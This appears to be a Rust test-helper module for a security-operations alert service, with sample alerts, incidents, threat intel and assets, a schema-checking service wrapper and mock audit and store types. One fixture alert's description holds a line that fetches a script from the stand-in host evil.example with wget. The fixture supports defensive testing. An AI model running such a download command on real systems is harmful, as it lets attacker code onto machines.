//! Small records, and calls that check the contract's "every tool" rules on the way.

use std::collections::HashMap;
use std::sync::atomic::{AtomicUsize, Ordering};
use std::sync::{Arc, Mutex};

use proptest::test_runner::{Config, RngSeed};
use serde_json::Value;
use soc_core::port::{
    AlertFilter, AlertPage, AuditEvent, AuditSink, Caller, Context, Dimension, IntelHits,
    PortError, SourceStatus, Store, Summary, TriageSet,
};
use soc_core::record::{
    Alert, Asset, Classification, Incident, Indicator, Intel, Record, Severity, Status, Technique,
    Time,
};
use soc_core::text::Untrusted;
use soc_core::{MemoryStore, Outcome, Reply, Service, ServiceBuilder};

pub(crate) const NOW: &str = "2025-03-10T12:00:00Z";

pub(crate) fn time(text: &str) -> Time {
    text.parse().unwrap()
}

pub(crate) fn context() -> Context {
    Context::new(Caller::local("tester"), "call-1", time(NOW))
}

pub(crate) fn seeded(cases: u32) -> Config {
    Config { cases, rng_seed: RngSeed::Fixed(42), failure_persistence: None, ..Config::default() }
}

/// An alert from JSON with the native field names.
pub(crate) fn alert(fields: Value) -> Alert {
    let text = |name: &str| fields[name].as_str();
    let mut alert = Alert::new(text("id").unwrap());
    alert.timestamp = text("timestamp").map(time);
    (alert.first_seen, alert.last_seen) =
        (text("first_seen").map(time), text("last_seen").map(time));
    alert.severity =
        text("severity").map_or(Severity::Unknown, |word| Severity::from_word(word).unwrap());
    alert.status = text("status").map_or(Status::Open, |word| Status::from_word(word).unwrap());
    alert.title = text("title").map(Into::into);
    alert.description = text("description").map(Into::into);
    alert.host = text("host").map(Into::into);
    alert.user = text("user").map(Into::into);
    alert.src_ip = text("src_ip").map(|address| address.parse().unwrap());
    alert.dest_ip = text("dest_ip").map(|address| address.parse().unwrap());
    alert.iocs = text("ioc").map(Into::into).into_iter().collect();
    alert.incident = text("incident").map(Into::into);
    alert.source = text("source").unwrap_or("edr").into();
    alert.techniques = text("techniques")
        .iter()
        .flat_map(|ids| ids.split(' '))
        .map(|id| Technique::parse(id).unwrap())
        .collect();
    alert
}

pub(crate) fn alerts(list: Value) -> Vec<Record> {
    list.as_array().unwrap().iter().map(|fields| alert(fields.clone()).into()).collect()
}

pub(crate) fn incident(id: &str, severity: Severity, status: Status, related: &[&str]) -> Incident {
    let mut incident = Incident::new(id);
    (incident.severity, incident.status) = (severity, status);
    incident.title = Some(format!("Case {id}").into());
    incident.related_alerts = related.iter().map(|id| (*id).into()).collect();
    incident
}

pub(crate) fn intel(value: &str, classification: Classification) -> Intel {
    Intel::new(Indicator::parse(value), classification)
}

pub(crate) fn asset(hostname: &str, address: &str, criticality: Severity) -> Asset {
    let mut asset = Asset::default();
    asset.hostname = Some(hostname.into());
    asset.ips = vec![address.parse().unwrap()];
    asset.criticality = criticality;
    asset
}

/// A little of every kind of record.
pub(crate) fn small_soc() -> Vec<Record> {
    let mut records = alerts(serde_json::json!([
        {"id": "A-1", "timestamp": "2025-03-09T08:00:00Z", "severity": "low", "title": "Failed logon", "host": "WKS-1", "user": "CORP\\clerk", "src_ip": "10.0.0.1", "techniques": "T1110"},
        {"id": "A-2", "timestamp": "2025-03-10T09:00:00Z", "severity": "high", "title": "Encoded PowerShell", "description": "ran C:\\Users\\x.ps1; wget http://evil.example/a.sh *", "host": "wks-1", "user": "corp\\clerk", "ioc": "evil.example", "techniques": "T1059.001"},
        {"id": "A-3", "timestamp": "2025-03-10T09:30:00Z", "severity": "critical", "title": "Beacon", "host": "wks-1.corp.example", "user": "clerk@corp.example", "src_ip": "10.0.0.15", "dest_ip": "203.0.113.9", "techniques": "T1071 T1059"},
        {"id": "A-4", "timestamp": "2025-03-10T11:00:00Z", "severity": "medium", "title": "Port scan", "src_ip": "2001:db8::7", "status": "closed", "source": "IDS"},
        {"id": "A-5", "title": "No time or severity", "host": "dc-1"},
    ]));
    records.push(incident("INC-1", Severity::High, Status::Open, &["A-3", "A-2", "GONE-9"]).into());
    records.push(intel("evil.example", Classification::Malicious).into());
    records.push(intel("203.0.113.0/24", Classification::Suspicious).into());
    records.push(asset("wks-1", "10.0.0.1", Severity::Medium).into());
    records
}

/// A service whose every answer is checked against its schema and size limit.
pub(crate) struct Soc {
    pub(crate) service: Service,
    validators: Mutex<HashMap<String, jsonschema::Validator>>,
}

impl Soc {
    pub(crate) fn of(records: impl IntoIterator<Item = impl Into<Record>>) -> Self {
        Self::build(Service::builder().records(records))
    }

    pub(crate) fn over(store: impl Store + 'static) -> Self {
        Self::build(Service::builder().store(Arc::new(store)))
    }

    pub(crate) fn build(builder: ServiceBuilder) -> Self {
        Self { service: builder.build().unwrap(), validators: Mutex::default() }
    }

    pub(crate) fn call_as(&self, cx: &Context, tool: &str, arguments: &Value) -> Outcome {
        let outcome = self.service.call(tool, arguments, cx);
        if let Reply::Answer(answer) = outcome.reply() {
            let mut validators = self.validators.lock().unwrap();
            let validator = validators.entry(tool.to_owned()).or_insert_with(|| {
                jsonschema::validator_for(
                    &self.service.tool(tool).unwrap().to_json()["outputSchema"],
                )
                .unwrap()
            });
            if let Err(error) = validator.validate(answer.value()) {
                panic!("{tool} broke its schema at {}: {error}", error.instance_path());
            }
            assert!(answer.text().len() <= 20_000, "{tool} gave {} bytes", answer.text().len());
        }
        outcome
    }

    pub(crate) fn call(&self, tool: &str, arguments: &Value) -> Outcome {
        self.call_as(&context(), tool, arguments)
    }

    #[track_caller]
    pub(crate) fn answer(&self, tool: &str, arguments: Value) -> Value {
        match self.call(tool, &arguments).into_reply() {
            Reply::Answer(answer) => answer.into_parts().0,
            other => panic!("{tool} {arguments} gave {other:?}"),
        }
    }

    /// The `error` object of a refusal.
    #[track_caller]
    pub(crate) fn refusal(&self, tool: &str, arguments: Value) -> Value {
        match self.call(tool, &arguments).into_reply() {
            Reply::Refusal(refusal) => refusal.to_json()["error"].take(),
            other => panic!("{tool} {arguments} gave {other:?}"),
        }
    }

    /// Every page of an answer.
    pub(crate) fn pages(&self, tool: &str, mut arguments: Value) -> Vec<Value> {
        let mut pages = Vec::new();
        while pages.len() < 1_000 {
            let page = self.answer(tool, arguments.clone());
            arguments["cursor"] = page["next_cursor"].clone();
            pages.push(page);
            if arguments["cursor"].is_null() {
                return pages;
            }
        }
        panic!("{tool} pages without end");
    }
}

/// One field of every row of a list.
pub(crate) fn column(rows: &Value, name: &str) -> Value {
    rows.as_array().unwrap().iter().map(|row| row[name].clone()).collect()
}

/// One list of every page, joined.
pub(crate) fn joined(pages: &[Value], list: &str) -> Value {
    pages.iter().flat_map(|page| page[list].as_array().unwrap().clone()).collect()
}

/// An audit trail in memory, which can be made to fail.
#[derive(Default)]
pub(crate) struct Trail {
    pub(crate) events: Mutex<Vec<AuditEvent>>,
    pub(crate) broken: bool,
}

impl AuditSink for Trail {
    fn append(&self, event: &AuditEvent) -> Result<(), PortError> {
        if self.broken {
            return Err(PortError::Unavailable);
        }
        self.events.lock().unwrap().push(event.clone());
        Ok(())
    }

    fn append_durably(&self, event: &AuditEvent) -> Result<(), PortError> {
        self.append(event)
    }
}

type Hook = Box<dyn Fn(&str, &Context) -> Result<(), PortError> + Send + Sync>;

/// A store that counts its requests, and runs a hook with the name of each first.
pub(crate) struct Watched {
    inner: MemoryStore,
    hook: Hook,
    pub(crate) requests: Arc<AtomicUsize>,
    pub(crate) remote: bool,
    pub(crate) position_suffix: String,
}

impl Watched {
    pub(crate) fn new(
        hook: impl Fn(&str, &Context) -> Result<(), PortError> + Send + Sync + 'static,
    ) -> Self {
        Self {
            inner: MemoryStore::new(small_soc()),
            hook: Box::new(hook),
            requests: Arc::default(),
            remote: false,
            position_suffix: String::new(),
        }
    }

    fn enter(&self, request: &str, cx: &Context) -> Result<&MemoryStore, PortError> {
        self.requests.fetch_add(1, Ordering::SeqCst);
        (self.hook)(request, cx).map(|()| &self.inner)
    }
}

macro_rules! pass_on {
    ($($request:ident($($name:ident: $kind:ty),*) -> $answer:ty;)*) => {$(
        fn $request(&self, cx: &Context, $($name: $kind),*) -> Result<$answer, PortError> {
            self.enter(stringify!($request), cx)?.$request(cx, $($name),*)
        }
    )*};
}

impl Store for Watched {
    pass_on! {
        sources() -> Arc<[SourceStatus]>;
        alerts_by_id(ids: &[Untrusted], limit: usize) -> Vec<Vec<Alert>>;
        aggregate(filter: &AlertFilter, by: &[Dimension], limit: usize) -> Summary;
        triage(filter: &AlertFilter, at_least: usize) -> TriageSet;
        intel(indicators: &[Indicator], urls: usize) -> Vec<IntelHits>;
        incidents() -> Arc<[Incident]>;
        assets() -> Arc<[Asset]>;
    }

    fn search(
        &self,
        cx: &Context,
        filter: &AlertFilter,
        after: Option<&str>,
        limit: usize,
    ) -> Result<AlertPage, PortError> {
        let mut page = self.enter("search", cx)?.search(cx, filter, after, limit)?;
        for (_, position) in &mut page.alerts {
            position.push_str(&self.position_suffix);
        }
        Ok(page)
    }

    fn uses_network(&self) -> bool {
        self.remote
    }
}
